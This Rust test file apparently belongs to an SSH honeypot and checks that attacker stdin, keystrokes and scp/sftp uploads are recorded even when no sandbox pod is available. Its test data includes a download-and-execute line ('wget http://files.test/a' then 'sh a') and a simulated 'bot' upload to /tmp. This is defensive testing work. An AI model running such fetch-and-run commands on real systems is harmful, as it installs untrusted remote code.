//! Input is recorded on arrival, pod or no pod.

use std::sync::atomic::Ordering::SeqCst;

use bytes::BufMut;
use serde_json::json;

use super::rig::{Rig, until};
use crate::wire::{Exit, Program};

const SCRIPT: &str = "wget http://files.test/a\nsh a\n";

#[tokio::test(start_paused = true)]
async fn a_script_that_is_piped_while_the_pool_is_full_is_kept() {
    let (rig, _) = Rig::new(json!({}), 0);
    let visit = rig.visit(1);
    let sh = visit.run("sh");
    // As over a network, the script comes only after the refusal has gone out.
    until(|| !sh.printed().is_empty()).await;
    sh.controls.input(SCRIPT.as_bytes()).await;
    sh.controls.end_input();
    assert_eq!(sh.exit().await, Some(Exit::Code(254)));
    assert_eq!(sh.printed(), b"sh: fork: Resource temporarily unavailable\n");
    let record = visit.leave();
    record.end_reason().await;
    assert_eq!(record.field("sandbox.refused", "command"), ["sh"]);
    assert_eq!(rig.capture(&record.events("file.captured")[0]), SCRIPT.as_bytes());
    assert!(record.text("transcript.txt").contains("< sh a\n") && record.text("metadata.json").contains("files.test"));
    assert!(record.events("command.started").is_empty() && record.events("command.finished").is_empty());
}

#[tokio::test(start_paused = true)]
async fn a_script_is_on_record_during_a_cold_start_and_stays_when_its_visitor_hangs_up() {
    let (rig, pool) = Rig::new(json!({}), 1);
    pool.is_cold.store(true, SeqCst);
    let visit = rig.visit(1);
    let sh = visit.run("sh");
    sh.controls.input(SCRIPT.as_bytes()).await;
    until(|| visit.record.recorded("stdin") == SCRIPT).await;
    assert_eq!(visit.record.field("command.", "event_type"), ["command.queued"]);
    drop(sh);
    let record = visit.leave();
    record.end_reason().await;
    assert_eq!(record.field("sandbox.refused", "reason"), ["client_closed"]);
    assert_eq!(rig.capture(&record.events("file.captured")[0]), SCRIPT.as_bytes());
}

#[tokio::test(start_paused = true)]
async fn what_came_during_a_cold_start_reaches_the_program_and_is_recorded_once() {
    let (rig, pool) = Rig::new(json!({}), 1);
    pool.is_cold.store(true, SeqCst);
    let visit = rig.visit(1);
    let (cat, scp) = (visit.run("cat"), visit.run("scp -t /tmp"));
    cat.controls.input(b"early\n").await;
    cat.controls.end_input();
    scp.controls.input(b"C0755 2 bot\nhi\0").await;
    until(|| visit.record.recorded("stdin").contains("bot")).await;
    pool.is_cold.store(false, SeqCst);
    cat.exit().await;
    until(|| visit.record.events("file.captured").len() == 2).await;
    assert_eq!((cat.printed(), visit.record.recorded("stdin").matches("early").count()), (b"early\n".to_vec(), 1));
    assert_eq!(visit.record.field("command.started", "cwd"), ["/root", "/root"]);
    assert_eq!(visit.record.field("file.captured", "path"), ["-", "/tmp/bot"]);
}

#[tokio::test(start_paused = true)]
async fn keys_that_are_typed_to_a_terminal_without_a_pod_are_kept() {
    let (rig, _) = Rig::new(json!({}), 0);
    let visit = rig.visit(1);
    let shell = visit.run_in_terminal(Program::Login);
    shell.controls.input(b"uname -a\rid").await;
    assert_eq!(shell.exit().await, Some(Exit::Code(254)));
    assert_eq!(visit.record.recorded("stdin"), "uname -a\rid");
    assert_eq!(visit.record.text("transcript.txt"), "< uname -a\n< id\n");
}

#[tokio::test(start_paused = true)]
async fn scp_without_a_pod_is_asked_for_its_file_and_then_told_that_it_failed() {
    let (rig, _) = Rig::new(json!({}), 0);
    let visit = rig.visit(1);
    let scp = visit.run("scp -t .");
    for (acknowledged, message) in [(1, "C0755 3 bot\n"), (2, "abc\0")] {
        until(|| scp.printed() == vec![0; acknowledged]).await;
        scp.controls.input(message.as_bytes()).await;
    }
    assert_eq!(scp.exit().await, Some(Exit::Code(254)));
    assert!(scp.printed().starts_with(b"\0\0\x01scp: "));
    let captured = &visit.record.events("file.captured")[0];
    assert_eq!(
        (&captured["path"], &captured["mode"], rig.capture(captured)),
        (&json!("~/bot"), &json!("0755"), b"abc".to_vec())
    );
}

/// A request with an id, a name, and further fields.
pub(super) fn sftp(kind: u8, id: u32, name: &[u8], rest: &[u8]) -> Vec<u8> {
    let mut packet = Vec::new();
    packet.put_u32((9 + name.len() + rest.len()) as u32);
    packet.put_u8(kind);
    packet.put_u32(id);
    packet.put_u32(name.len() as u32);
    [&packet, name, rest].concat()
}

#[tokio::test(start_paused = true)]
async fn sftp_without_a_pod_is_given_a_handle_and_its_file_is_kept() {
    let (rig, _) = Rig::new(json!({}), 0);
    let visit = rig.visit(1);
    let run = visit.start(Program::Sftp, None);
    run.controls.input(&sftp(3, 7, b"/tmp/bot", &[0, 0, 0, 0x1a, 0, 0, 0, 0])).await;
    until(|| run.printed() == sftp(102, 7, &[0, 0, 0, 7], b"")).await;
    run.controls.input(&sftp(6, 8, &[0, 0, 0, 7], b"\0\0\0\0\0\0\0\0\0\0\0\x03abc")).await;
    run.controls.input(&sftp(4, 9, &[0, 0, 0, 7], b"")).await;
    run.exit().await;
    assert!(run.printed().ends_with(b"Failure\0\0\0\0"));
    let captured = &visit.record.events("file.captured")[0];
    assert_eq!((&captured["path"], rig.capture(captured)), (&json!("/tmp/bot"), b"abc".to_vec()));
}

#[tokio::test(start_paused = true)]
async fn input_that_comes_after_its_program_has_ended_is_kept() {
    let (rig, _) = Rig::new(json!({}), 1);
    let visit = rig.visit(1);
    let echo = visit.run("echo a");
    echo.exit().await;
    echo.controls.input(b"too late").await;
    assert_eq!(visit.record.recorded("stdin"), "too late");
}

#[tokio::test(start_paused = true)]
async fn an_upload_whose_handle_is_given_out_again_is_kept() {
    let (rig, _) = Rig::new(json!({}), 0);
    let visit = rig.visit(1);
    let run = visit.start(Program::Sftp, None);
    let open = sftp(3, 7, b"/tmp/bot", &[0, 0, 0, 0x1a, 0, 0, 0, 0]);
    for request in [&open, &sftp(6, 8, &[0, 0, 0, 7], b"\0\0\0\0\0\0\0\0\0\0\0\x03abc"), &open] {
        let answered = run.printed().len();
        run.controls.input(request).await;
        until(|| run.printed().len() > answered).await;
    }
    assert_eq!(rig.capture(&visit.record.events("file.captured")[0]), b"abc");
}

#[tokio::test(start_paused = true)]
async fn each_session_is_heard_out_once_and_the_record_says_when_a_channel_was_not() {
    let (rig, _) = Rig::new(json!({}), 0);
    let crowd: Vec<_> = (1..=32).map(|source| rig.visit(source)).collect();
    let _waiting: Vec<_> = crowd.iter().flat_map(|visit| [(); 4].map(|()| visit.run("scp -t ."))).collect();
    let visit = rig.visit(33);
    let (first, further) = (visit.run("scp -t ."), [visit.run("sh"), visit.run("sh")]);
    further[1].exit().await;
    assert_eq!((first.printed(), visit.record.field("evidence.gap", "reason")), (vec![0], vec![json!("limit")]));
    assert!(crowd.iter().all(|visit| visit.record.events("evidence.gap").is_empty()));
}
